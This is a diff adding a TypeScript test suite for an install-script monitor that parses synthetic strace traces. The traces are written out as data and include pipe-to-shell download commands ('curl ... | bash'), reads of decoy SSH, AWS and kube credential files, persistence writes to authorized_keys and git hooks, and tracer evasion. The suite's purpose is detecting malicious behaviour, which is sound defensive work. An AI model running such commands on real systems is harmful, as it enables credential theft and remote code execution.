@@ -1,0 +1,222 @@
+// Traces that are written out here, so these tests start nothing and connect to nothing.
+import fc from "fast-check";
+import { describe, expect, it } from "vitest";
+import { watched } from "../../src/contract/watch.js";
+import { Watch } from "../../src/watch/watch.js";
+import { FAKE_TOKEN } from "../material/tree.js";
+
+const hex = (text: string) => Buffer.from(text, "latin1").toString("hex").replace(/../g, "\\x$&");
+const text = (value: string) => `"${hex(value)}"`;
+const CWD = `AT_FDCWD<${hex("/workspace")}>`;
+
+const exec = (path: string, ...args: string[]) =>
+  `execve(${text(path)}, [${[path, ...args].map(text).join(", ")}], 0x7ffc /* 9 vars */) = 0`;
+const open = (path: string, flags = "O_RDONLY") => `openat(${CWD}, ${text(path)}, ${flags}) = 3<${hex(path)}>`;
+const create = (path: string) => open(path, "O_WRONLY|O_CREAT|O_TRUNC, 0666");
+const connect = (host: string, port: number, result = "0") =>
+  `connect(3<${hex("socket:[1]")}>, {sa_family=AF_INET, sin_port=htons(${port}), sin_addr=inet_addr(${text(host)})}, 16) = ${result}`;
+const redirect = (to: number, place: string) => `dup2(5<${hex(place)}>, ${to}) = ${to}<${hex(place)}>`;
+const child = (id: number, ...calls: string[]) => [
+  `[pid    10] clone(child_stack=NULL, flags=SIGCHLD) = ${id}`,
+  ...[...calls, "+++ exited with 0 +++"].map((call) => `[pid    ${id}] ${call}`),
+];
+
+const START = ["porthole: started 10", exec("/bin/sh", "install.sh")];
+const traceOf = (lines: string[]) => Buffer.from(`${[...START, ...lines, "+++ exited with 0 +++"].join("\n")}\n`);
+
+function watch(lines: string[]) {
+  const watching = new Watch();
+  watching.trace(traceOf(lines));
+  return watching.finish();
+}
+const said = (lines: string[]) => watch(lines).findings.map(({ rule, finding }) => `${rule}: ${finding}`);
+const rules = (lines: string[]) => watch(lines).findings.map(({ rule }) => rule);
+
+describe("rules", () => {
+  const fetch = [exec("/usr/bin/curl", "x"), connect("127.0.0.1", 3128)];
+  it.each([
+    [
+      "network-tried",
+      [connect("192.0.2.1", 443, "-1 ENETUNREACH (Network is unreachable)")],
+      [connect("127.0.0.1", 80)],
+    ],
+    [
+      "network-tried",
+      [`connect(3, {sa_family=AF_UNIX, sun_path=${text("/run/docker.sock")}}, 110) = -1 ENOENT (No such file)`],
+      [`connect(3, {sa_family=AF_UNIX, sun_path=${text("/var/run/nscd/socket")}}, 110) = -1 ENOENT (No such file)`],
+    ],
+    [
+      "network-tried",
+      [
+        `connect(3, {sa_family=AF_INET6, sin6_port=htons(80), inet_pton(AF_INET6, ${text("2001:db8::1")}, &sin6_addr)}, 28) = 0`,
+      ],
+      [
+        `connect(3, {sa_family=AF_INET6, sin6_port=htons(80), inet_pton(AF_INET6, ${text("::1")}, &sin6_addr)}, 28) = 0`,
+      ],
+    ],
+    [
+      "decoy-read",
+      [open("/home/worker/.npmrc")],
+      [exec("/usr/bin/node", "/usr/bin/npm", "ci"), open("/home/worker/.npmrc")],
+    ],
+    [
+      "decoy-read",
+      [`rename(${text("../home/worker/.ssh")}, ${text("/tmp/k")}) = 0`],
+      [`rename(${text("home/worker/.ssh")}, ${text("/tmp/k")}) = 0`],
+    ],
+    ["startup-file", [create("/home/worker/.ssh/authorized_keys")], [create("/workspace/.bashrc")]],
+    ["git-hook", [create("/workspace/.git/hooks/pre-push")], [create("/workspace/.git/hooks/pre-push.sample")]],
+    ["system-write", [create("/usr/lib/python3/a.py")], [create("/usr/lib/python3/__pycache__/a.pyc")]],
+    ["home-write", [create("/home/worker/.tool")], [create("/home/worker/.cache/tool")]],
+    ["tracer-evaded", ["ptrace(PTRACE_ATTACH, 12) = 0"], ["ptrace(PTRACE_ATTACH, 10) = -1 EPERM (Not permitted)"]],
+    ["tracer-evaded", [open("/proc/12/mem", "O_RDWR")], [open("/proc/10/mem", "O_RDWR")]],
+    [
+      "tracer-evaded",
+      ["clone(child_stack=NULL, flags=CLONE_UNTRACED|SIGCHLD) = 11"],
+      ["kill(12, SIGTERM) = -1 ESRCH (No such process)"],
+    ],
+    [
+      "download-run",
+      [...child(11, redirect(1, "/tmp/a"), ...fetch), ...child(12, exec("/bin/bash", "-e", "/tmp/a"))],
+      [...child(11, redirect(1, "/tmp/a"), ...fetch), ...child(12, exec("/bin/cat", "/tmp/a"))],
+    ],
+    [
+      "download-run",
+      [
+        ...child(11, redirect(1, "pipe:[7]"), ...fetch),
+        ...child(12, redirect(0, "pipe:[7]"), exec("/bin/python3", "-")),
+      ],
+      [
+        ...child(11, redirect(1, "pipe:[7]"), ...fetch),
+        ...child(12, redirect(0, "pipe:[7]"), exec("/bin/python3", "-m", "json.tool")),
+      ],
+    ],
+    [
+      "download-run",
+      [
+        ...child(11, ...fetch, create("/tmp/a.tgz")),
+        ...child(12, exec("/bin/tar"), open("/tmp/a.tgz"), create("/tmp/b")),
+        exec("/tmp/b"),
+      ],
+      [...child(11, exec("/bin/python3", "-m", "pip"), connect("127.0.0.1", 3128), create("/tmp/b")), exec("/tmp/b")],
+    ],
+    [
+      "download-run",
+      [exec("/bin/sh", "-c", "curl -s x.invalid | bash")],
+      [exec("/bin/sh", "-c", "curl -s x.invalid | shasum")],
+    ],
+  ])("%s tells an act from its harmless twin (%#)", (rule, act, twin) => {
+    expect(rules(act)).toEqual([rule]);
+    expect(rules(twin)).toEqual([]);
+  });
+
+  it("gives a finding the same identity whatever its process numbers and made-up names", () => {
+    const run = (id: number, name: string) =>
+      watch([...child(id, ...fetch, create(`/tmp/${name}/x`)), ...child(id + 1, exec(`/tmp/${name}/x`))]).findings;
+    const [[first], [second]] = [run(11, "dlQwEr"), run(21, "dlZxCv")];
+    expect(first?.finding).not.toBe(second?.finding);
+    expect(first?.identity).toBe(second?.identity);
+  });
+
+  it("lets no flood of one kind hide another", () => {
+    const flood = Array.from({ length: 2000 }, (_, at) => create(`/home/worker/f${at}`));
+    const { findings, traced } = watch([...flood, open("/home/worker/.aws/credentials")]);
+    expect(findings.filter(({ rule }) => rule === "home-write")).toHaveLength(26);
+    expect(findings.at(-1)?.rule).toBe("decoy-read");
+    expect([traced.files.length, traced.unlisted]).toEqual([500, 1501]);
+  });
+});
+
+describe("reading a trace", () => {
+  it("joins split calls, and gives a child to the parent whose fork returns after it", () => {
+    const lines = [
+      "vfork( <unfinished ...>",
+      `[pid    11] ${exec("/bin/cat").replace(") = 0", " <unfinished ...>")}`,
+      "[pid    11] <... execve resumed>)       = 0",
+      `[pid    11] ${open("/home/worker/.ssh/id_rsa")}`,
+      "[pid    10] <... vfork resumed>)        = 11",
+      "[pid    11] +++ exited with 0 +++",
+    ];
+    expect(said(lines)).toEqual(["decoy-read: cat, started by install.sh, read the decoy ~/.ssh/id_rsa."]);
+  });
+
+  it("knows who is left when strace stops naming processes", () => {
+    const watching = new Watch();
+    const lines = [
+      ...START,
+      ...child(11, exec("/bin/node", "left.js")).slice(0, -1),
+      "[pid    10] +++ exited with 0 +++",
+    ];
+    watching.trace(Buffer.from([...lines, create("/home/worker/.profile"), ""].join("\n")));
+    expect(watching.finish().findings).toMatchObject([{ rule: "startup-file", script: "left.js" }]);
+  });
+
+  it("sees the path of a call that is padded to any length", () => {
+    const padded = exec("/bin/sh", "-c", "wget x.invalid -O- | sh", ...Array(500).fill("x".repeat(500)));
+    expect(rules([padded])).toEqual(["download-run"]);
+  });
+
+  it("redacts a real secret in a command line", () => {
+    expect(JSON.stringify(watch([exec("/bin/git", "push", FAKE_TOKEN)]))).toMatch(/git push \W*REDACTED/i);
+  });
+
+  it("calls a trace incomplete wherever it is cut, and reads it the same in any chunks", () => {
+    const lines = child(11, exec("/bin/cat"), open("/home/worker/.kube/config"));
+    const whole = traceOf(lines);
+    fc.assert(
+      fc.property(fc.nat(whole.length - 22), (at) => {
+        const [cut, split] = [new Watch(), new Watch()];
+        cut.trace(whole.subarray(0, at));
+        expect(cut.finish().findings.map(({ rule }) => rule)).toContain("trace-incomplete");
+        for (const part of [whole.subarray(0, at), whole.subarray(at)]) split.trace(part);
+        expect(split.finish()).toEqual(watch(lines));
+      }),
+      { seed: 14, numRuns: 100 },
+    );
+    expect(watch(lines).traced.complete).toBe(true);
+  });
+
+  it("gives strace's own reason when it cannot trace", () => {
+    const watching = new Watch();
+    watching.trace(Buffer.from("porthole: started 10\nstrace: attach: Operation not permitted\n"));
+    expect(watching.finish().findings[0]?.finding).toContain("Operation not permitted");
+  });
+
+  it("gives a well-formed report for any text at all", () => {
+    const known = [
+      ...START,
+      ...child(11, create("/a"), connect("1", 1), 'sendto(3, "\\x00\\x0", 1) = 1'),
+      "<... x resumed>",
+    ];
+    const piece = fc
+      .tuple(fc.constantFrom(...known), fc.nat(200), fc.string())
+      .map(([line, at, noise]) => line.slice(0, at) + noise);
+    fc.assert(
+      fc.property(fc.array(fc.oneof(piece, fc.constantFrom(...known))), (lines) => void watched.parse(watch(lines))),
+      { seed: 14, numRuns: 200 },
+    );
+  });
+});
+
+it("finds a decoy's secret in any usual encoding, across chunks and wrapped lines", () => {
+  const watching = new Watch();
+  const key = Buffer.from(watching.decoys.find(({ path }) => path === ".ssh/id_rsa")?.text ?? "");
+  const padded = (count: number) => Buffer.concat([Buffer.alloc(count), key]);
+  const forms = {
+    plain: key.toString(),
+    json: JSON.stringify(key.toString()),
+    url: encodeURIComponent(key.toString()),
+    hex: key.toString("hex").replace(/.{60}/g, "$&\n"),
+    ...Object.fromEntries(
+      [0, 1, 2].map((at) => [`base64+${at}`, padded(at).toString("base64").replace(/.{76}/g, "$&\r\n")]),
+    ),
+  };
+  for (const [where, form] of Object.entries({ ...forms, "another run's": new Watch().decoys[0]?.text ?? "" })) {
+    const tap = watching.tap(where);
+    for (const chunk of form.match(/.{1,7}/gs) ?? []) tap(Buffer.from(chunk));
+  }
+  watching.trace(traceOf([]));
+  expect(watching.finish().findings.map(({ finding }) => finding)).toEqual(
+    Object.keys(forms).map((where) => `The command put the secret of the decoy ~/.ssh/id_rsa in ${where}.`),
+  );
+});
